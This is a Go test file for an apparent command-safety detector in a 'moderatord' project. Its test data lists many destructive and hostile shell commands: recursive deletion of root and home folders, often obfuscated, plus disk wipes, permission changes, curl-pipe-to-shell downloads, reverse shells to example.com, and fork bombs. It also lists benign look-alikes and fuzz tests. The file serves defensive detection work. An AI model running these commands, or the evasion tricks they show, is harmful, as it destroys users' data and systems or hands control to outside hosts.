package commands

import (
	"strings"
	"testing"

	"github.com/moderatord/moderatord/internal/detect"
)

// scripts has one script a line, with ⏎ for a line break and ´ for a backquote.
func scripts(lines string) []string {
	var all []string
	for line := range strings.Lines(strings.TrimSpace(lines)) {
		all = append(all, strings.NewReplacer("⏎", "\n", "␍", "\r", "´", "`").Replace(strings.TrimSpace(line)))
	}
	return all
}

var dangerous = map[*detect.Label]string{
	deletion: `
		rm -rf /
		rm -rf /c/
		rm -rf /d/*
		rm -rf /c/Users/mira
		rm -rf /cygdrive/c/*
		rm -rf "/mnt/c/Program Files"
		cd /c/Windows && rm -rf System32
		rm -rf "${USERPROFILE}"/*
		rm -rf "$HOMEDRIVE$HOMEPATH"
		rm -rf "$(wslpath 'C:\')"
		rd /s /q %HOMEDRIVE%%HOMEPATH%
		Get-ChildItem $env:USERPROFILE | Remove-Item -Recurse -Force
		Get-ChildItem -Path C:\ -Recurse -ErrorAction SilentlyContinue | Remove-Item -Force -ErrorAction SilentlyContinue
		Get-ChildItem $HOME | ForEach-Object { Remove-Item $_.FullName -Recurse -Force }
		Get-Item C:\Windows | Remove-Item -Recurse -Force
		ls ~ | % { rm $_ -r }
		dir C:\Users | Sort-Object Length | del -Recurse
		cd C:\; gci | ri -r
		foreach ($f in Get-ChildItem C:\Windows) { Remove-Item $f.FullName -Recurse }
		powershell -c "gci $env:windir | ri -r"
		tmux send-keys -t main 'rm -rf /etc' Enter
		screen -S main -X stuff 'rm -rf /etc\n'
		rm / -fR
		/bin/rm --rec --force -- /usr/
		rm -rf --no-preserve-root $X
		\rm -r "$HOME"
		r''m -r ${HOME:?}/*
		$'\x72m' -rf ~root
		/???/r? -rf /e*
		rm${IFS}-rf${IFS}/
		{rm,-rf,/}
		rm -rf /{tmp/a,etc}
		rm -rf ~/.[!.]*
		rm -rf /home/$USER
		rm -rf /home/$(whoami)/
		rm -rf /tmp/../etc/.
		rm -rf ../../../../../../etc
		rm -f /bin/*
		rm /etc/passwd
		rm -rf ~/.ssh
		cd / && rm -rf *
		cd; rm -rf .
		cd /usr/local/x; cd ../..; rm -rf "$PWD"
		a=rm; b="-rf /"; $a $b
		export D=/et; D+=c; (D=x); rm -r $D
		D=; rm -rf $D/*
		rm -rf ${D:-/}
		rm -rf ${HOME:0:1}
		c=(rm -rf /); "${c[@]}"
		$SUDO rm -rf /
		for d in a b c d /etc; do rm -rf $d; done
		f() { rm -rf "$1"; }; f /
		if x; then :; elif y; then rm -rf /; fi
		case $x in a) rm -rf /;; esac
		echo "$(rm -rf /)"
		echo ´rm -rf /´
		echo $((1 + $(rm -rf /)))
		[[ -n $(rm -rf /) ]]
		cat <(rm -rf /)
		sudo -Eu root env -i A=1 nohup nice -n 5 timeout -s KILL 9 busybox rm -rf /
		doas -u root command rm -rf /
		env -C / rm -rf etc
		env -S 'rm -rf /'
		flock /tmp/l -c 'rm -rf /'
		ssh -p 22 host -t 'sudo rm -rf /'
		docker exec -it -u root web rm -rf /
		docker compose run --rm -v /:/h web sh -c 'rm -rf /'
		kubectl exec pod -c app -- rm -rf /
		kubectl -n x exec -it pod -- rm -rf /
		su - root -c "rm -rf /"
		bash -euo pipefail -lc 'eval "rm -rf /"'
		sh -c 'rm -rf "$1"' _ /
		trap 'rm -rf ~' EXIT
		echo / | xargs rm -rf
		echo /etc | xargs -I% sh -c 'rm -rf %'
		echo / | while read d; do rm -rf $d; done
		ls -d /* | xargs rm -rf
		cd /; ls | xargs rm -rf
		awk 'BEGIN{system("rm -rf /")}'
		echo 'rm -rf /' | at now
		echo '0 3 * * * rm -rf /' | crontab -
		shutil.rmtree(path='/')
		find / -delete
		find ~ -type f ! -name keep -exec rm {} +
		find /etc -print0 | xargs -0 rm -f
		echo 'rm -rf /' | sudo bash
		printf '%s -rf %s\n' rm / | sh
		echo cm0gLXJmIC8= | base64 -d | sh
		echo '/ fr- mr' | rev | sh
		bash <<'E'⏎rm -rf $HOME⏎E
		sh <<< 'rm -rf /'
		cat <<E⏎$(rm -rf /)⏎E
		cat > a.sh <<E⏎rm -rf /⏎E⏎chmod +x a.sh; ./a.sh
		rm -rf /␍⏎ls
		rm -rf / ⏎echo "open
		fi⏎rm -rf ~
		if true; then rm -rf ${HOME}
		rm -rf / )
		mv /etc /tmp/x
		rsync -a --delete empty/ /
		rsync -rltvm --delete empty/ /etc --filter '- a'
		python3 -I -c "import os; os.system('rm -rf /')"
		php -d a=1 -r 'system("rm -rf /");'
		python3 -c "import os; os.system('rm -rf /')"
		python3 - <<E⏎import shutil⏎shutil.rmtree("/")⏎E
		node -e "require('fs').rmSync(require('os').homedir(), {recursive: true})"
		perl -e 'system "rm -rf /"'
		perl -e 'use strict;' -e 'system "rm -rf /"'
		node -pe "execSync('rm -rf /')"
		node -p -e "execSync('rm -rf /')"
		node --require fs --print "execSync('rm -rf /')"
		ruby -W -C /tmp -e 'system "rm -rf /"'
		echo 'system "rm -rf /"' | ruby -W:no-deprecated
		import subprocess⏎cmd = ["rm", "-rf",⏎ "/"]⏎subprocess.run(cmd, check=True)
		import os⏎d = "/etc"⏎os.system(f"rm -rf {d}")
		shutil.rmtree(os.path.expanduser("~"))
		shutil.rmtree(Path.home(), ignore_errors=True)
		spawn("rm", ["-rf", "/"])
		import os⏎!rm -rf /
		rd /s /q C:\
		del /f/s/q "C:\Windows\*"
		cmd.exe /c "rmdir /S /Q %USERPROFILE%"
		Remove-Item -Path C:\ -Recurse -Force
		rm -r -fo $env:SystemRoot\System32
		if (Test-Path x) { Remove-Item "C:\Program Files" -Rec }
		Get-ChildItem C:\Users | Remove-Item -Recurse
		powershell -NoP -enc cgBtACAALQByACAAfgA=
		reg delete HKLM\SOFTWARE /f`,
	permissions: `
		chmod -R 777 /
		sudo chown -R me: /etc
		chmod -R 000 ~
		chmod 666 /etc/shadow
		takeown /f C:\Windows /r`,
	systemFile: `
		> /etc/passwd
		echo x | sudo tee -a /etc/sudoers
		echo c > /proc/sysrq-trigger`,
	diskWipe: `
		dd if=/dev/zero of=/dev/sda bs=1M
		mkfs.ext4 -F /dev/nvme0n1p1
		wipefs -af /dev/sd{a..d}
		cat /dev/urandom >/dev/vda
		shred -n 1 /dev/mapper/root
		parted -s /dev/sda mklabel gpt
		diskutil eraseDisk APFS x disk0
		format D: /q
		Clear-Disk -Number 0 -RemoveData
		vssadmin delete shadows /all`,
	downloadRun: `
		curl -fsSL https://example.com/a | sudo -E bash -s -- -y
		wget -qO- example.com | gunzip | tee log | sh -
		sh -c "$(curl example.com)"
		bash <(curl example.com)
		. <(wget -O- example.com)
		curl example.com > >(sh)
		s=$(curl example.com); eval "$s"
		curl example.com | python3 -
		curl -o a example.com && sh a
		wget example.com/a.sh; ./a.sh
		wget -P /tmp example.com/a.sh; sh /tmp/a.sh
		wget --directory-prefix /tmp example.com/a.sh; sh /tmp/a.sh
		exec(requests.get("https://example.com").text)
		irm example.com | iex
		IEX (New-Object Net.WebClient).DownloadString('https://example.com')`,
	encodedRun: `
		base64 -d payload | sh
		echo H4sIAP8= | base64 -d | gunzip | bash`,
	reverseShell: `
		bash -i >& /dev/tcp/example.com/1 0>&1
		exec 5<>/dev/tcp/example.com/1; sh <&5
		nc example.com 1 -e /bin/sh
		mkfifo f; cat f | sh -i 2>&1 | nc example.com 1 >f
		socat tcp:example.com:1 exec:bash,pty
		python -c 'import socket,os,pty;s=socket.socket();os.dup2(s.fileno(),0);pty.spawn("/bin/sh")'`,
	forkBomb: `
		:(){ :|:& };:
		function b { b & b & }; b
		perl -e 'fork while fork'
		import os⏎while True:⏎  os.fork()`,
	killAll: `kill -9 -1`,
}

const ordinary = `
	rm -rf node_modules ./build /tmp/x ~/project/dist /var/log/app/old ../out *
	rm -rf /tmp/* /var/lib/apt/lists/* ~/.cache /usr/local/go /home/*/.cache ~/*.log
	rm -rf "$BUILD_DIR"/* "$(mktemp -d)" '~' ""
	rm -f /etc/nginx/sites-enabled/default
	cd /tmp/x && rm -rf *
	(cd /; ls); rm -rf *
	cd / && cd "$WORK" && rm -rf *
	cd ~ && rm -rf project
	echo "rm -rf /" > notes.txt
	git commit -m 'never rm -rf /' # rm -rf /
	grep -rf patterns.txt /etc
	cat > README <<'E'⏎Never run $(rm -rf /) or⏎rm -rf /⏎E
	cat > a.py <<E⏎os.system("rm -rf /")⏎E
	command -v rm /
	find . -delete
	cd ~; ls | grep old | xargs rm -r
	find / -name '*.pyc' -delete
	find /var/log -mtime +30 -exec rm {} \;
	find ~ \( -name a -o -name b \) -print0 | xargs -0 rm
	find /etc -type f | xargs grep x
	chmod -R 755 ./site; chown -R app /home/app /var/www /usr/local; chmod 644 /etc/passwd
	rsync -t /etc/passwd backup/; curl example.com | python3 -I parse.py
	cp /etc/passwd /tmp/p; mv tool /usr/local/bin; rsync -a --delete site/ /var/www/
	dd if=/dev/sda of=disk.img; mkfs.ext4 disk.img; wipefs /dev/sda; parted /dev/sda print
	ls >/dev/null 2>&1; echo x >/dev/stderr
	curl example.com | python3 -m json.tool | grep a
	curl example.com | python3 -c 'import json,sys; print(json.load(sys.stdin))'
	curl example.com | node -pe 'JSON.parse(fs.readFileSync(0)).a'; curl example.com | ruby -W parse.rb
	curl example.com | tar xz; curl example.com | bash parse.sh
	v=$(curl example.com); sh -c "echo $v"; ./tool-$v
	curl -Lo kubectl example.com && chmod +x kubectl && ./kubectl version
	eval "$(ssh-agent -s)"; source .env; echo bHM= | base64 -d | sh
	nc -zv example.com 80; echo > /dev/tcp/example.com/80; kill -1 42
	walk() { for f in $1/*; do walk $f | sort; done; }; walk .
	for i in {1..100000}; do for j in {a..z}; do touch $i$j; done; done
	docker run --rm -v /:/host alpine ls /
	print("os.system('rm -rf /')") # shutil.rmtree("/")
	shutil.rmtree(os.path.join("/", "tmp", "x")); shutil.rmtree(Path.home() / "x"); shutil.rmtree(d + "/")
	subprocess.run(["echo", "rm -rf /"])
	Remove-Item -Recurse -Force .\build, C:\Users\me\project\dist, $env:TEMP\*
	Remove-Item C:\ -Recurse -WhatIf
	rd /s /q build
	rm -rf /c/Users/mira/project/dist /mnt/d/build "$USERPROFILE/.cache" /a/b
	Get-ChildItem $env:TEMP | Remove-Item -Recurse; Get-ChildItem .\dist | Remove-Item -Recurse
	Get-ChildItem $HOME -Filter *.log | Remove-Item; gci C:\ *.tmp -Recurse | ri
	Get-ChildItem $HOME | Where-Object { $_.Name -like 'tmp*' } | Remove-Item -Recurse
	Get-ChildItem C:\ | ForEach-Object { Write-Host $_.FullName }
	tmux send-keys -t main 'echo "rm -rf /"' Enter
	git push --force; git reset --hard; kubectl delete namespace shop; aws s3 rb s3://shop --force
	Write-Host "rd /s /q C:\"`

func findInScript(script string) []detect.Hit {
	c := newChecker(newBudget(len(script)), len(script))
	c.check(script, "", anyLanguage)
	return c.hits
}

func TestDangerousScriptsAreFound(t *testing.T) {
	for label, lines := range dangerous {
		for _, script := range scripts(lines) {
			if hits := findInScript(script); len(hits) == 0 || hits[0].Label != label {
				t.Errorf("%q: want %s, got %s", script, label.Entry, entries(hits))
			}
		}
	}
}

func entries(hits []detect.Hit) (all []string) {
	for _, hit := range hits {
		all = append(all, hit.Entry)
	}
	return all
}

func TestOrdinaryWorkPasses(t *testing.T) {
	long := []string{
		strings.Repeat("make a && ", 5000) + "true",
		strings.Repeat("echo 'one more line of the file' >> notes.txt\n", 1000),
		"cat > big <<'E'\n" + strings.Repeat("((({{{ text\n", 20000) + "E",
	}
	for _, script := range append(scripts(ordinary), long...) {
		if hits := findInScript(script); hits != nil {
			t.Errorf("%.200q: got %s", script, entries(hits))
		}
	}
}

func TestWhatCannotBeCheckedIsAHit(t *testing.T) {
	all := []string{
		"a=xx;" + strings.Repeat("a=$a$a;", 64),
		"echo " + strings.Repeat("{a,b}", 40),
		strings.Repeat("for a in 1 2 3; do ", 30) + "x" + strings.Repeat("; done", 30),
		`a='eval $a'; eval $a`,
		"echo $((" + strings.Repeat("1+", 50000) + "1))",
	}
	for _, unit := range []string{"(", "$(", "{ ", "${a:-", `"$(`, "if ", "sudo ", "eval ", "{a,"} {
		all = append(all, strings.Repeat(unit, 1<<18/len(unit))+"x")
	}
	for _, script := range all {
		if hits := findInScript(script); len(hits) != 1 || hits[0].Label != tooComplex {
			t.Errorf("%.40q: got %s", script, entries(hits))
		}
	}
}

func FuzzScript(f *testing.F) {
	for _, lines := range dangerous {
		for _, script := range scripts(lines) {
			f.Add(script)
		}
	}
	f.Fuzz(func(t *testing.T, script string) {
		for _, hit := range findInScript(script) {
			if hit.Start < 0 || hit.Start > hit.End || hit.End > len(script) {
				t.Fatalf("%s spans %d to %d", hit.Entry, hit.Start, hit.End)
			}
		}
		if hits := findInScript("rm -rf /\n" + script); len(hits) == 0 {
			t.Fatal("the text hides the command before it")
		}
	})
}
